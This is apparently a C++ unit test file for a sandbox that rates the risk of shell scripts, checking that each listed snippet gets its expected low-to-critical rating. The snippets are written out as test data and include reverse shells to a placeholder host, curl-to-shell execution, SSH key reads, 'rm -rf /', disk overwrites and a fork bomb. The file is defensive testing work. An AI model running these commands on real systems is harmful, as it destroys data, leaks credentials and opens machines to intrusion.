#include "tests/support/temp_dir.hpp"
#include "tests/unit/policy/risk/judging.hpp"

namespace sbx::judging {

TEST_CASE("harmless punctuation is not refused") {
  check_scripts(Risk::low,
                {"", "# reboot", "ls 2>/dev/null", "ls >/dev/null 2>&1 <&-", "echo a >&2", "echo 'a; reboot'",
                 "git -C dir log", "grep \"~20\" notes", "echo hi > /dev/stderr", "wc -l < notes"});
}

TEST_CASE("every substitution is judged") {
  check_scripts(Risk::critical, {"echo $(reboot)",
                                 "echo \"`reboot`\"",
                                 "a=$(reboot)",
                                 "echo ${a:-$(reboot)}",
                                 "echo ${a/x/$(reboot)}",
                                 "echo $((1 + $(reboot)))",
                                 "cat <(reboot)",
                                 "ls > >(reboot)",
                                 "ls > $(reboot)",
                                 "a=(x $(reboot))",
                                 "a[$(reboot)]=1",
                                 "echo ${a[$(reboot)]}",
                                 "[[ -n $(reboot) ]]",
                                 "(( $(reboot) ))",
                                 "case $(reboot) in a) ;; esac",
                                 "case a in $(reboot)) ;; esac",
                                 "for a in $(reboot); do :; done",
                                 "cat <<E\n$(reboot)\nE",
                                 "cat <<< $(reboot)",
                                 "coproc reboot",
                                 "until reboot; do :; done",
                                 "if a; then b; elif reboot; then c; fi",
                                 "for ((;$(reboot);)); do :; done",
                                 "export a=$(reboot)"});
}

TEST_CASE("redirections are judged by where they point") {
  check_scripts(Risk::medium, {"ls > f", "> f", "ls >> /tmp/f", "ls &> \"$LOG\"", "ls >& f",
                               "{ ls; } > ~/list", "echo > /dev/tcp/localhost/80"});
  check_scripts(Risk::high,
                {"echo a >> ~/.bashrc", "echo a > /etc/hosts", "cat < ~/.ssh/id_rsa", "cd /etc; ls > motd",
                 "echo a > .git/hooks/pre-push", "bash -i >& /dev/tcp/example.test/1 0>&1",
                 "exec 3<>/dev/tcp/example.test/1; sh <&3"});
  check_scripts(Risk::critical,
                {"cat a > /dev/sda", "cat a > /dev/$DISK", ": > /etc/passwd", "d=/dev/sda; cat a > $d"});
}

TEST_CASE("a cd moves what follows it") {
  check_scripts(Risk::medium, {"cd build && rm -rf *", "mkdir b && cd b; make; cd ..; rm -rf b",
                               "cd build || exit; rm -rf *", "(cd /); rm -rf usr", "cd / | cat; rm -rf usr",
                               "cd / & rm -rf usr", "pushd /; popd; rm -rf usr", "cd /; cd -; rm -rf usr",
                               "cd \"$X\" && rm -rf build", "cd $(mktemp -d) && rm -rf *",
                               "for d in a b; do cd $d; make; cd ..; done; rm -rf build"});
  check_scripts(Risk::high, {"cd \"$X\" && rm -rf *", "cd build || rm -rf *", "a && cd build; rm -rf *",
                             "cd ~/.ssh; cat id_rsa", "cd ..; rm -rf other"});
  check_scripts(Risk::critical,
                {"cd; rm -rf *", "cd / && rm -rf usr", "if a; then cd /; fi; rm -rf usr",
                 "builtin cd /; rm -rf usr", "eval cd /; rm -rf usr", "f() { cd /; }; f; rm -rf usr",
                 "cd /; bash -c 'rm -rf usr'", "while a; do rm -rf usr; cd /; done"});
}

TEST_CASE("what a script sets is known") {
  check_scripts(Risk::low,
                {"c=ls; $c -l", "c='git log'; $c", "c=(git log); \"${c[@]}\"", "c=reboot; echo $c"});
  check_scripts(Risk::medium,
                {"d=build; rm -rf \"$d\"/*", "t=$(mktemp -d); rm -rf \"$t\"",
                 "export d=a; rm -rf \"${d:?}\"/*", "rm -rf $PWD/build $TMPDIR/a",
                 "for d in a b; do rm -rf $d; done", "for d in p/*; do rm -rf $d/a; done",
                 "if a; then d=x; else d=y; fi; rm -rf $d", "case $1 in a) d=x;; *) d=y;; esac; rm -rf $d",
                 "d=; rm -rf ${d:-build}", "rm -rf {a,b}/{c,d}", "d='a /'; rm -rf \"$d\"", "rm -rf '{a,/}'",
                 "rm -rf ''", "for f in *.zip; do rm -rf \"${f%.zip}\"; done",
                 "d=a; (d=/); d=/ ls; rm -rf $d", "d=(a b); rm -rf \"${d[@]}\"", "rm -rf \"$(pwd)/a\""});
  check_scripts(Risk::high, {"rm -rf \"$X\"/", "rm -rf ${X:-build}", "rm -f \"$X\"/*", "rm -rf \"$PWD\"",
                             "d=a; read d; rm -rf $d", "d=a; unset d; rm -rf $d/", "a && d=x; rm -rf $d/",
                             "d=a; . ./env; rm -rf $d", "d=a; eval \"$X\"; rm -rf $d",
                             "d=a; d=$(b); rm -rf $d", "d=a; sh -c 'rm -rf $d/'",
                             "d=a; declare -n r=d; r=b; rm -rf $d", "for d in */; do rm -rf $d; done"});
  check_scripts(
      Risk::critical,
      {"rm -rf ${HOME}/", "rm -rf \"${HOME:?}\"/*", "d='a /'; rm -rf $d", "rm -rf /{tmp/a,usr}",
       "rm -rf {~,a}", "c=re; c+=boot; $c", "for d in a /; do rm -rf $d; done", "d=a; b && d=/; rm -rf $d",
       "rm -rf ${X:-/}", "d=; rm -rf $d/*", "IFS=,; c=rm,-rf,/; $c", "set -- a /; shift; rm -rf $1",
       "{rm,-rf,/}", "d=a; while b; do d=/; c && break; d=a; done; rm -rf $d", "d=/usr/a; rm -rf ${d%/*}",
       "$(which reboot)", "printf -v c %s reboot; $c", "$SUDO reboot"});
}

TEST_CASE("functions, traps and aliases are judged, called or not") {
  check_scripts(Risk::low, {"say() { echo \"$@\"; }; say hi", "f() { [ $1 ] && f; }; f a", "trap '' INT",
                            "halt() { echo done; }; halt"});
  check_scripts(Risk::medium, {"f() { rm -rf \"$t\"; }; trap f EXIT; t=$(mktemp -d)", "ls() { make; }; ls",
                               "d=a; f() { local d=b; }; f; rm -rf $d"});
  check_scripts(Risk::high, {"f() { rm -rf \"$1\"; }", "f() { a && f & }"});
  check_scripts(Risk::critical,
                {"f() { reboot; }", "f() { rm -rf \"$1\"; }; f /", "f() { \"$@\"; }; f reboot",
                 ":(){ :|:& };:", "f() { g & g; }; g() { f; }", "trap reboot EXIT",
                 "trap 'rm -rf $d' EXIT; d=/; a; d=b", "alias ls=reboot", "alias x=rm; x -rf /",
                 "a && halt() { :; }; halt", "halt() { :; }; command halt",
                 "halt() { :; }; unset -f halt; halt", "export PAGER=reboot"});
}

TEST_CASE("shell text is read wherever it is given") {
  check_scripts(Risk::low, {"sh -c 'sh -c \"ls\"'", "echo ls | sh", "eval ls",
                            "find . -exec sh -c 'wc \"$1\"' _ {} \\;"});
  check_scripts(Risk::medium,
                {"eval \"$(ssh-agent)\"", "sh -c \"ls $X\"", "cat a.sh | sh", "ssh host 'ls; uptime'"});
  check_scripts(Risk::high, {"ssh host \"rm -rf '$X'\"", "docker exec a sh -c 'rm -rf /'", "sh -c 'if'"});
  check_scripts(
      Risk::critical,
      {"echo reboot | sh", "printf 'ls\\n%s\\n' reboot | bash", "sh <<< reboot", "ssh host <<E\nreboot\nE",
       "sh -c 'rm -rf \"$1\"' _ /", "bash <(echo reboot)", "echo reboot > a.sh; sh a.sh", "watch 'a; reboot'",
       "cat <<E | sudo -s\nreboot\nE", "sh -c \"rm -rf $HOME\"", "parallel rm -rf ::: a /"});
}

TEST_CASE("a here-document is data, unless a shell reads it") {
  check_scripts(Risk::medium,
                {"git commit -F - <<'E'\nStop running rm -rf / and $(reboot)\nE",
                 "git commit -m \"$(cat <<'E'\nNo more sudo reboot\nE\n)\"", "cat > a.sh <<E\nreboot\nE"});
  check_scripts(Risk::high, {"psql <<E\nDROP TABLE a;\nE"});
  check_scripts(Risk::critical, {"bash <<'E'\nrm -rf /\nE"});
}

TEST_CASE("fetched or decoded data must not become code") {
  check_scripts(Risk::medium, {"curl u | jq .", "curl u | python3 -m json.tool", "v=$(curl u); echo $v",
                               "curl -o a.json u; python3 read.py a.json", "curl u | tar xz; sh build.sh"});
  check_scripts(Risk::high, {"curl u | sh",
                             "timeout 5 wget -O- u | tee log | gunzip | python3",
                             "echo a | base64 -d | bash",
                             ". <(curl u)",
                             "gzip -dc a.gz | sh",
                             "sh < <(curl u)",
                             "s=$(curl u); eval \"$s\"",
                             "s=$(curl u); echo \"$s\" | sh",
                             "ruby -e \"$(curl u)\"",
                             "$(curl u)",
                             "curl u | while read l; do $l; done",
                             "curl u | tee >(sh)",
                             "curl -o a.sh u && sh a.sh",
                             "curl -LO u/a.sh; chmod +x a.sh; ./a.sh",
                             "wget u/a.py; python3 a.py",
                             "curl u > a; mv a b; cat b | sh",
                             "t=$(mktemp); curl u -o $t; . $t",
                             "f() { curl u; }; f | sh",
                             "sh -c 'curl u' | sh",
                             "curl u | xargs -0 sh -c"});
}

TEST_CASE("names keep their place through a pipe") {
  check_scripts(Risk::medium,
                {"find . -name '*.o' | xargs rm -rf", "rm -rf $(find . -name a)", "ls | grep a | xargs rm -r",
                 "find . -name a | while read -r d; do rm -rf \"$d\"; done"});
  check_scripts(Risk::high,
                {"find ~ -name a | xargs rm", "find . -type f | xargs rm", "find / -nouser | xargs rm",
                 "find /var/log -name a | sort | xargs -I{} rm {}", "ls | xargs rm -rf"});
  check_scripts(Risk::critical,
                {"echo / | xargs rm -rf", "find ~ | xargs rm", "find ~ -print0 | xargs -0 rm -rf"});
}

TEST_CASE("a search of a directory reads the credentials in it") {
  check_scripts(Risk::low,
                {"grep -r a ~/src", "grep -r a /etc/nginx", "grep -r a ~/.config/nvim", "ls -R ~"});
  check_scripts(Risk::high, {"grep -r a ~/.ssh", "grep -R a ~", "find ~ -name id_rsa -exec cat {} +",
                             "tar czf a.tgz ~/.config", "rsync -a ~/ host:a", "cp -r ~/.docker a"});
}

TEST_CASE("inline code is searched for what it plainly does") {
  check_scripts(Risk::medium, {"python3 -c 'print(\"shutil.rmtree(/)\")'",
                               "python3 -c 'import shutil; shutil.rmtree(\"build\")'",
                               "node -e 'fetch(\"https://a.test\").then(r => console.log(r.status))'"});
  check_scripts(Risk::high,
                {"python3 -c 'exec(urllib.request.urlopen(u).read())'", "perl -e 'system \"git push -f\"'",
                 "node -e 'fs.rmSync(\"/opt/a\", {recursive: true})'",
                 "python3 -c 'open(os.path.expanduser(\"~/.ssh/id_rsa\")).read()'"});
  check_scripts(Risk::critical,
                {"python3 -c 'shutil.rmtree(Path.home())'", "ruby -e 'FileUtils.rm_rf(\"/\")'",
                 "python3 - <<E\nsubprocess.run(['rm', '-rf', '/'])\nE"});
}

TEST_CASE("a script may delete what it has made itself") {
  check_scripts(Risk::medium,
                {"cd ~; curl -so p u; rm -f p", "ls > ~/a; rm ~/a", "cd; wget u/a.tgz; rm a.tgz",
                 "mkdir -p ~/a/b; rm -rf ~/a/b/* ~/a", "a=$(mktemp -p ~); rm $a"});
  check_scripts(Risk::high, {"rm ~/a; touch ~/a", "touch ~/a; rm ~/b", "touch ~/$a; rm ~/$a",
                             "touch ~/a; rm ~/a*", "touch ~/a; ssh host 'rm ~/a'"});

  const test::TempDir home;
  home.write("old/a", "");
  const auto risk_of = [&home](std::string_view script) {
    return judge_script(script, {}, {.home = home.path()}, test_place()).risk;
  };
  CHECK(risk_of("mkdir -p ~/new; rm -r ~/new") == Risk::medium);
  CHECK(risk_of("mkdir -p ~/old; rm -r ~/old") == Risk::high);
  CHECK(risk_of("mkdir -p ~/old; rm ~/old/a") == Risk::high);
}

TEST_CASE("xargs and parallel hide no command") {
  check_scripts(
      Risk::high,
      {"echo 'git reset --hard' | xargs -I{} bash -c {}",
       "printf 'ls\\ngit reset --hard\\n' | xargs -I% sh -c %",
       "echo '\"git reset --hard\"' | xargs bash -ec", "echo 'ls,git reset --hard' | xargs -d, -n1 sh -c",
       "parallel --results out git reset ::: --hard",
       "parallel --tag --halt now,fail=1 git reset --hard ::: a",
       "parallel bash -c {} ::: ls 'git reset --hard'", "echo 'git reset --hard' | parallel sh -c",
       "parallel {} ::: 'git reset --hard'"});
  check_scripts(Risk::low, {"echo 'git log' | xargs -I{} bash -c {}"});
}

}  // namespace sbx::judging
